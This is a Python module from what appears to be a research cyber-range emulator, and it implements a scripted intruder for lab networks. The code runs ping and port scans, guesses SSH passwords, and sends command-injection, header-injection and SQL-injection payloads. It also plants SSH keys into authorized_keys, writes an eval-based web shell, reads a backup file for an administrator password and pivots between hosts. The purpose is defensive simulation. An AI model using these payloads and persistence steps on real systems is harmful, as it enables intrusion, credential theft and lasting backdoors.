"""What the attacker can do. It has the lab's map, as the paper's scripted attackers do, and none of its passwords."""

import asyncio
import itertools
import os
from collections.abc import Callable, Iterable, Sequence
from contextlib import suppress
from subprocess import DEVNULL, PIPE
from typing import Any
from urllib.parse import quote

import asyncssh

from stoplab.emulation import layout
from stoplab.emulation.guest import ssh
from stoplab.emulation.guest.protocols import PATIENCE
from stoplab.protos.agent_pb2 import Action, Outcome, Setup

FAILURES = (OSError, asyncssh.Error)
FAILED_LOGIN_SECONDS = 4  # for which an ordinary system, unlike the lab's image, holds up a wrong password
SCANNED_PORTS = (22, 80, 445, layout.CARELESS_PORT)

Host = Setup.Host


class Failed(OSError):
    """The network answered, and the action came to nothing."""


class Intruder:
    def __init__(self, hosts: Sequence[Host], echo_seconds: float) -> None:
        self.moves = False
        self.proofs: dict[str, str] = {}
        self._hosts = {host.name: host for host in hosts}
        self._echo_seconds = echo_seconds
        self._addresses = itertools.cycle(map(str, layout.ATTACKER_NETWORK.hosts()))
        self.address = next(self._addresses)
        self._key = asyncssh.generate_private_key("ssh-ed25519")
        self._dictionary = itertools.cycle(layout.WEAK_PASSWORDS)
        self._guessed: list[str] = []
        self._credentials: dict[str, tuple[str, str | None]] = {}  # by host: user, and password or else our key
        self._untried: list[str] = []
        self._shells: dict[str, str] = {}  # by host: the web shell's name
        self._sessions: dict[str, ssh.Session] = {}  # by host, oldest first

    async def perform(self, action: Action) -> Outcome:
        outcome = Outcome(action=action.kind, source=self.address)
        self._sessions = {host: session for host, session in self._sessions.items() if not session.is_closed()}
        try:
            act = getattr(self, f"_{Action.Kind.Name(action.kind)}")
            outcome.detail = await act(action, outcome.hosts)
            outcome.succeeded = True
        except FAILURES as error:
            outcome.detail = _reason(error)
            if _shut_out(error):
                self._move()
        outcome.proofs.update(self.proofs)
        return outcome

    async def reenter(self) -> dict[str, str]:
        """The proofs that it can read afresh, through any session, credential or web shell that it has."""
        proofs = {}
        for name in list(self._credentials):  # in the order in which it got them, so pivots come first
            for _ in range(3):  # to find a session dead, to find an address shut out, and to come from another
                try:
                    proofs[name] = await self._enter(self._hosts[name])
                    break
                except FAILURES as error:
                    if _shut_out(error):
                        self._move()
        return proofs

    def withdraw(self) -> None:
        """End every session. Credentials and backdoors stay."""
        for session in reversed(self._sessions.values()):
            session.close()
        self._sessions = {}

    # The actions. Each notes its hosts in `at`, and returns what it achieved.

    async def _wait(self, action: Action, at: Any) -> str:
        return "waited"

    async def _ping_scan(self, action: Action, at: Any) -> str:
        source, hosts = self._view(action, at)
        command = ["fping", "-a", "-q", "-r0", "-i1", f"-t{self._echo_seconds * 1000:.0f}"]
        # Without a source, an unprivileged fping takes no answer for its own.
        command += ["-S", source if isinstance(source, str) else "0.0.0.0", *(host.address for host in hosts)]
        if isinstance(source, str):
            process = await asyncio.create_subprocess_exec(*command, stdout=PIPE, stderr=DEVNULL)
            answers = (await process.communicate())[0].decode()
        else:
            answers = await ssh.run(source, " ".join(command))
        if not answers:
            raise TimeoutError
        return f"{len(answers.split())} hosts are up"

    async def _port_scan(self, action: Action, at: Any) -> str:
        source, hosts = self._view(action, at)

        async def is_open(host: Host, port: int) -> bool:
            with suppress(*FAILURES):
                (await _connect(source, host, port))[1].close()
                return True
            return False

        found = sum(await asyncio.gather(*(is_open(host, port) for host in hosts for port in SCANNED_PORTS)))
        if not found:
            raise ConnectionRefusedError
        return f"{found} ports are open"

    async def _guess(self, action: Action, at: Any) -> str:
        host = self._target(action, at, {"weak_password"}, lambda host: "ssh" in host.services)
        # People reuse passwords, so one that has worked is tried first.
        words = action.passwords or itertools.islice(itertools.chain(self._guessed, self._dictionary), action.tries)
        typist = ssh.Typist(words)
        delays = FAILED_LOGIN_SECONDS * (len(action.passwords) or action.tries) if host.own_image else 0
        (await ssh.log_in(self._source(host), host.address, action.user, typist, delays)).close()
        self._guessed = [str(typist.last)]
        return self._gain(host, action.user, typist.last)

    async def _exploit(self, action: Action, at: Any) -> str:
        known = {action.method} if action.method else {"command_injection", "header_injection"}
        host = self._target(action, at, known, _serves_pages)
        if min(known.intersection(host.weaknesses) or known) == "command_injection":
            answer = await self._get(host, f"/check?name={quote(f'x;{self._planting}', safe='')}")
        else:
            answer = await self._get(host, "/visit", agent=f"$({self._planting})")
        if "planted" not in answer:
            raise Failed("the service ran nothing")
        return self._gain(host, "app", None)

    async def _sql_injection(self, action: Action, at: Any) -> str:
        host = self._target(action, at, {"sql_injection"}, _serves_pages)
        answer = await self._get(host, "/rooms?name=" + quote("' UNION SELECT user, password FROM accounts --"))
        if not answer.startswith("dba:"):
            raise Failed("the service gave nothing away")
        return self._gain(host, "dba", answer.removeprefix("dba:").strip())

    async def _login(self, action: Action, at: Any) -> str:
        """With what it has just gained, or else on the first host that it has lost."""
        lost = [name for name in self._credentials if name not in self._sessions]
        at.extend([action.host] if action.host else self._untried or lost[:1])
        self._untried = []
        if not at or not self._credentials.keys() >= set(at):
            raise Failed("it has no credentials to try")
        for name in at:
            await self._enter(self._hosts[name])
        return "read the proof inside"

    async def _backdoor(self, action: Action, at: Any) -> str:
        """A key, which a revocation removes, or a web shell, which it does not."""
        # Only the careless service's own account can give that service a plugin.
        ours = [name for name in self._sessions if self._credentials[name][0] == "app"]
        bare = [name for name in ours if name not in self._shells] if action.method == "web_shell" else []
        name, session = self._foothold(action.host or next(iter(bare), ""), at)
        if action.method == "web_shell" and name in ours:
            shell = self._shells.get(name) or os.urandom(6).hex()
            await ssh.run(session, f"""echo 'eval "$1"' > plugins/{shell}""")
            self._shells[name] = shell
            return "left a web shell"
        if "planted" not in await ssh.run(session, self._planting):
            raise Failed("it could not leave a key")
        self._credentials[name] = (self._credentials[name][0], None)
        return "left a key"

    async def _escalate(self, action: Action, at: Any) -> str:
        weak = [name for name in self._sessions if "privilege_escalation" in self._hosts[name].weaknesses]
        name, session = self._foothold(action.host or next(reversed(weak), ""), at)
        user, _, password = (await ssh.run(session, f"cat {layout.FORGOTTEN_BACKUP}")).partition(":")
        if not password:
            raise Failed("it found no administrator's password")
        async with await ssh.log_in(session, "127.0.0.1", user, ssh.Typist([password])) as admin:
            self.proofs[f"{name}:admin"] = await ssh.run(admin, f"cat {layout.ADMIN_PROOF}")
        return f"became {user}"

    async def _request(self, action: Action, at: Any) -> str:
        at.append(action.host)
        return f"got {len(await self._get(self._hosts[action.host], action.path, action.port))} characters"

    # Finding the way.

    def _pivot(self, host: Host) -> ssh.Session | None:
        near = {host.segment, *host.reached_from}
        found = (
            each for name, each in self._sessions.items() if self._hosts[name].segment in near and name != host.name
        )
        return next((session for session in found if not session.is_closed()), None)

    def _source(self, host: Host) -> str | ssh.Session:
        """Our own address, or the session through which the host is reached."""
        if "outside" in host.reached_from:
            return self.address
        if session := self._pivot(host):
            return session
        raise Failed(f"it has no foothold from which to reach {host.name}")

    def _reachable(self) -> list[Host]:
        """The hosts within reach, those behind the newest foothold first."""
        vantages = [*(self._hosts[name].segment for name in reversed(self._sessions)), "outside"]
        found = (host for vantage in vantages for host in self._hosts.values() if vantage in host.reached_from)
        return list({host.name: host for host in found}.values())

    def _view(self, action: Action, at: Any) -> tuple[str | ssh.Session, list[Host]]:
        """A scan's source and its hosts: the one that is named, or those of the foremost segment within reach."""
        hosts = [self._hosts[action.host]] if action.host else self._reachable()
        if not hosts:
            raise Failed("no host is within reach")
        hosts = [host for host in hosts if host.segment == hosts[0].segment]
        at.extend(host.name for host in hosts)
        return self._source(hosts[0]), hosts

    def _target(self, action: Action, at: Any, weaknesses: Iterable[str], otherwise: Callable[[Host], bool]) -> Host:
        """A weak host that it is not yet in, if it can reach one. Failing that it keeps trying, on any likely host."""
        hosts = [self._hosts[action.host]] if action.host else self._reachable()
        if not hosts:
            raise Failed("no host is within reach")
        host = min(
            hosts,
            key=lambda host: (
                set(weaknesses).isdisjoint(host.weaknesses),
                host.name in self._sessions,
                not otherwise(host),
            ),
        )
        at.append(host.name)
        return host

    def _foothold(self, name: str, at: Any) -> tuple[str, ssh.Session]:
        """The session on the host that is named, or else the newest."""
        name = name or next(reversed(self._sessions), "")
        if name not in self._sessions:
            raise Failed("it is not logged in")
        at.append(name)
        return name, self._sessions[name]

    def _move(self) -> None:
        if self.moves:
            self.withdraw()
            self.address = next(self._addresses)

    # Getting in.

    @property
    def _planting(self) -> str:
        """A command that lets our key log in."""
        key = self._key.export_public_key().decode().strip()
        return f"mkdir -p .ssh && echo {key} > .ssh/authorized_keys && echo planted"

    def _gain(self, host: Host, user: str, password: str | None) -> str:
        self._credentials[host.name] = (user, password)
        self._untried = [*(name for name in self._untried if name != host.name), host.name]
        return f"can log in as {user}"

    async def _enter(self, host: Host) -> str:
        """Read the host's proof, logging in if need be."""
        if host.name not in self._sessions or self._sessions[host.name].is_closed():
            user, password = self._credentials[host.name]
            try:
                proof = ssh.Typist([password]) if password else self._key
                session = await ssh.log_in(self._source(host), host.address, user, proof)
            except asyncssh.PermissionDenied:
                if host.name not in self._shells:
                    raise
                await self._get(host, f"/{self._shells[host.name]}?run={quote(self._planting, safe='')}")
                session = await ssh.log_in(self._source(host), host.address, "app", self._key)
                self._credentials[host.name] = ("app", None)
            self._sessions.pop(host.name, None)
            self._sessions[host.name] = session
        self.proofs[host.name] = await ssh.run(self._sessions[host.name], f"cat {layout.PROOF}")
        return self.proofs[host.name]

    async def _get(self, host: Host, path: str, port: int = 0, agent: str = "Mozilla/5.0") -> str:
        careless = not layout.CARELESS_WEAKNESSES.isdisjoint(host.weaknesses)
        reader, writer = await _connect(self._source(host), host, port or (layout.CARELESS_PORT if careless else 80))
        try:
            writer.write(f"GET {path} HTTP/1.0\r\nHost: {host.name}\r\nUser-Agent: {agent}\r\n\r\n".encode())
            answer = await asyncio.wait_for(reader.read(), PATIENCE)
        finally:
            writer.close()
        return str(answer.decode(errors="replace").partition("\r\n\r\n")[2])


async def _connect(source: str | ssh.Session, host: Host, port: int) -> tuple[Any, Any]:
    if isinstance(source, str):
        return await asyncio.wait_for(asyncio.open_connection(host.address, port, local_addr=(source, 0)), PATIENCE)
    return await asyncio.wait_for(source.open_connection(host.address, port), PATIENCE)


def _serves_pages(host: Host) -> bool:
    return "http" in host.services


def _shut_out(error: Exception) -> bool:
    return isinstance(error, ConnectionError | TimeoutError | asyncssh.ConnectionLost)


def _reason(error: Exception) -> str:
    if _shut_out(error):
        return "it got no answer" if isinstance(error, TimeoutError) else "the connection was refused or cut"
    return "the login was refused" if isinstance(error, asyncssh.PermissionDenied) else str(error)
